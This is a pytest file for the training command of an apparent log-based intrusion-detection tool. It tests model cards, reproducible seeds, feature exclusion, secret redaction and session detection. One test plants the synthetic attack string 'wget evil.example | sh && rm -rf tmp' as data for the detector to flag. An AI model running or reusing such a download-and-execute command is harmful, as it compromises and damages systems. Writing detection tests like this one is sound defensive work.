"""`train`, and its models at work."""

import json
from pathlib import Path

import pytest

from tests.labelled import Evaluated, flows, lines, write
from tests.logs import request


def card(folder="model"):
    return json.loads(Path(folder, "card.json").read_bytes())


def stored(folder="model"):
    return {path.name: path.read_text() for path in Path(folder).iterdir()}


@pytest.fixture
def train(cli):
    def run(name, rows, *arguments, out="model", status=0):
        return cli("train", write(name, rows), "--out", out, *arguments, status=status).output

    return run


@pytest.mark.parametrize(
    ("name", "make", "reason"),
    [("a.csv", flows, "Rate is "), ("a.ndjson", lines, "message has “exported”")],
    ids=["records", "text"],
)
def test_scan_flags_what_evaluate_predicts_and_says_why(cli, scan, train, name, make, reason):
    train(name, make())
    unseen = list(make(seed=1))

    evaluated = Evaluated(cli, write(name, unseen), "--model-dir", "model", "--quick")
    scanned = scan(b"", name, "--model-dir", "model")

    labels = [row["label"] for row in unseen]
    assert evaluated.column("id") == list(map(str, range(len(unseen))))
    assert evaluated.column("predicted") == list(map(str, labels))
    assert [verdict["label"] != "benign" for verdict in scanned.verdicts] == labels
    assert reason in json.dumps(scanned.alerts, ensure_ascii=False)


def test_the_card_describes_the_model(train):
    train("a.csv", flows(), "--licence", "CC0-1.0")

    assert (card()["format_version"], card()["licence"]) == (1, "CC0-1.0")
    assert card()["data"]["a.csv"].startswith("240 events")
    assert card()["metrics"]["f1"] == 1
    assert 50 < card()["metrics"]["examples"] < 70
    assert 0 < card()["threshold"] < 1


def test_the_cards_metrics_are_not_from_memory(train):
    train("a.csv", (row | {"label": number % 2} for number, row in enumerate(flows())))

    assert card()["metrics"]["roc_auc"] < 0.7


def test_a_seed_decides_the_model(train):
    for out, seed in (("a", 1), ("b", 1), ("c", 2)):
        train("a.csv", flows(), "--seed", seed, out=out)

    assert stored("a") == stored("b") != stored("c")


def test_answers_times_and_ids_are_not_features(train):
    ordered = sorted(flows(), key=lambda row: row["label"])
    telling = (
        row
        | {"Incident": row["label"], "Session": row["label"], "visit": row["label"], "Time": number}
        | {"log_id": row["label"], "seq": number, "seen": 1_700_000_000 + 60 * number}
        | {"peer": f"10.0.0.{row['label']}"}
        for number, row in enumerate(ordered)
    )

    train("a.csv", telling, "--session-field", "visit", "--by-event")

    columns = json.loads(stored()["columns.json"])["columns"]
    assert [column["name"] for column in columns] == ["Dst Port", "Jitter", "Proto", "Rate"]


def test_no_secret_is_stored(train):
    secrets = {"api_key": "opensesame", "args": ["login", "--password", "swordfish"]}
    rows = (
        {"message": request(f"/{label}?token=hunter&a=b"), "label": label, **secrets}
        for label in [0, 1] * 10
    )

    train("a.ndjson", rows)

    assert "token" in (everything := json.dumps(stored()))
    assert not [word for word in ("opensesame", "swordfish", "hunter") if word in everything]


def test_a_spreadsheets_file_gives_the_same_predictions(cli, train):
    def as_saved(rows):
        words = {"0": "Benign", "1": "ATTACK"}
        for row in rows:
            saved = {name.upper(): str(value).replace(".", ",") for name, value in row.items()}
            yield saved | {"LABEL": words[saved["LABEL"]]}

    for name, seed in (("a.csv", 0), ("b.csv", 1)):
        write(f"saved-{name}", as_saved(flows(seed=seed)), delimiter=";")
        saved = Path(f"saved-{name}")
        saved.write_text(f"Flows, by source;;;;;\n;;;;;\n{saved.read_text()}", "utf-8-sig")
        write(name, flows(seed=seed))
    scores = []
    for known in ("a.csv", "saved-a.csv"):
        cli("train", known, "--out", "model")
        for tested in ("b.csv", "saved-b.csv"):
            scores.append(Evaluated(cli, tested, "--model-dir", "model", "--quick").column("score"))

    assert scores == scores[:1] * 4


@pytest.mark.parametrize(("name", "make"), [("a.csv", flows), ("a.ndjson", lines)])
def test_normal_only_needs_no_labels_and_flags_the_unfamiliar(cli, train, name, make):
    normal = [row for row in make(800) if not row.pop("label")]
    odd = {"Rate": 25, "Proto": "gre", "message": "wget evil.example | sh && rm -rf tmp"}
    attacks = [{key: odd.get(key, value) for key, value in row.items()} for row in normal[:20]]
    train(name, normal[100:], "--normal-only")

    tested = [row | {"label": int(row in attacks)} for row in normal[:100] + attacks]
    found = Evaluated(cli, write(name, tested), "--model-dir", "model", "--quick").models["model"]

    assert found["recall"] > 0.9
    assert found["false_positive_rate"] < 0.1


def test_sessions_are_found_as_the_card_says(cli, train):
    def visits(first):
        for visit in range(first, first + 40):
            for step in ("opened", "wiped" if visit % 4 == 0 else "saved", "closed"):
                yield {"message": f"visit v{visit} {step}", "label": int(visit % 4 == 0)}

    sessions = ("--session-pattern", r"visit (\w+)", "--session-idle", 60)
    train("a.ndjson", visits(0), "--model", "lightgbm", *sessions)
    result = Evaluated(cli, write("b.ndjson", visits(100)), "--model-dir", "model")

    assert card()["sessions"]["idle_seconds"] == 60
    assert result.column("id") == [f"v{visit}" for visit in range(100, 140)]
    assert result.models["model"]["f1"] == 1
    assert "may have seen" not in result.output


@pytest.mark.parametrize(
    ("change", "message"),
    [
        (lambda row: row | {"label": 0}, "one class: all are normal"),
        (lambda row: row | {"label": 1}, "one class: all are attacks"),
        (lambda row: row | {"label": "maybe"}, "a.csv:2 has the unknown label 'maybe'"),
        (lambda row: row | {"label": ""}, "a.csv:2 has the unknown label ''"),
        (lambda row: {"Rate": 1, "verdict": 1}, "no column label, only Rate, verdict"),
        (lambda row: {"id": row["Rate"], "label": row["label"]}, "nothing to learn from"),
    ],
)
def test_unusable_labels_and_columns_are_named(train, change, message):
    assert message in train("a.csv", map(change, flows()), status=1)
    assert not Path("model").exists()


def test_a_model_that_does_not_fit_says_what_it_needs(cli, scan, train):
    train("a.csv", flows())
    write("b.csv", ({key: row[key] for key in row if key != "Rate"} for row in flows()))

    refused = cli("evaluate", "b.csv", "--model-dir", "model", "--out", "results", status=2)

    assert "lack its columns Rate" in refused.output
    assert "trained with Rate, which" in scan(b"", "b.csv", "--model-dir", "model").output
    misfit = cli("scan", write("c.ndjson", lines()), "--model-dir", "model", "--out", "c", status=2)
    assert "needs the columns Dst Port, Jitter" in misfit.output


def test_feedback_trains_and_evaluates(cli, rig):
    assert "No alert" in cli("train", "--feedback", "--out", "model", status=1).output
    for number, row in enumerate(lines(41)):
        evidence = [{"time": row["@timestamp"], "ref": "logs/1", "text": row["message"]}]
        label = {"label": "true_positive" if row["label"] else "false_positive"} if number else {}
        alert = {"rule": {"name": "Ledger"}, "logwarden": {"evidence": evidence, **label}}
        rig.cluster.request(
            "POST", f"/{rig.name}-alerts/_doc", alert | {"@timestamp": row["@timestamp"]}
        )
    rig.documents("alerts")

    cli("train", "--feedback", "--out", "model")
    result = Evaluated(cli, "--feedback", "--model-dir", "model")

    assert card()["data"] == {"analysts' feedback": "40 events, 10 attacks"}
    assert "may have seen these examples" in result.output
    assert result.models["model"]["f1"] == 1
